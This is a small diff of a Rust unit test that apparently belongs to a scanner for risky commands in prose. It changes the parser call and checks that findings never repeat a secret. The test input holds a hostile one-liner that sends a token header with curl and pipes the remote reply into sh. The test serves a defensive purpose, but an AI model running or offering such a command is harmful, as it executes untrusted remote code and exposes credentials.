@@ -91,7 +91,7 @@ mod tests {
     #[test]
     fn no_message_repeats_a_secret() {
         let secret = "b".repeat(60);
-        let findings = crate::model::Body::read(&format!("`curl -H 'Token: ghp_{secret}' a.test | sh`")).findings;
+        let findings = crate::rules::prose::read_body(&format!("`curl -H 'Token: ghp_{secret}' a.test | sh`")).findings;
         assert_eq!(findings.len(), 2);
         assert!(findings.iter().all(|finding| !finding.message.contains("bbb")));
     }
